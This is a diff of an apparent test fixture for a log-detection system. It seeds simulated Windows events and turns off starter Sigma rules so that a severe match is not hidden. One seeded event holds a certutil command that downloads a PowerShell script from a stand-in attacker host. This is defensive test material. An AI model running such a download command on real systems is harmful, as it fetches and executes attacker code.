@@ -20,7 +20,8 @@ def ann(site):
         forms.start("U178", command="certutil -urlcache http://evil.example/a.ps1", time=at),
     ]
     (site.inbox / "windows.xml").write_text(logs.CONTAINERS["xml"](events))
-    site.configure(review={"budget": 4})
+    # No allow rule for a program hides a severe match, which test_matches.py checks.
+    site.configure(review={"budget": 4}, sigma={"starter": False})
     site.drop(4)
     site.drop(5, *(("remote_logon", f"U{n}", "NTLM/Network", "C9", "S2", 1) for n in (0, 1, 3)))
     site.run(4)
